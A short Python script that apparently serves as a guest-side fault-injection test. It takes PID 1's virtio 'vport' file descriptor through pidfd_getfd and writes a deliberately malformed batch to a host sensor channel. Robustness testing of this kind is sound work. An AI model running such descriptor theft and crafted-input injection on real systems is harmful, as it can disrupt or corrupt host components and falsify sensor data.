"""Writes a batch with a wrong number to the sensor's wire. Only for a guest."""

import ctypes
import os
import socket
import time

PIDFD_GETFD = 438

assert socket.gethostname() == "porthole"
number = next(fd for fd in os.listdir("/proc/1/fd") if "vport" in os.readlink(f"/proc/1/fd/{fd}"))
wire = ctypes.CDLL(None).syscall(PIDFD_GETFD, os.pidfd_open(1), int(number), 0)
os.write(wire, b"\7\0\0\0" + b"\1\xff\x7f\0\0\0\0")
time.sleep(120)
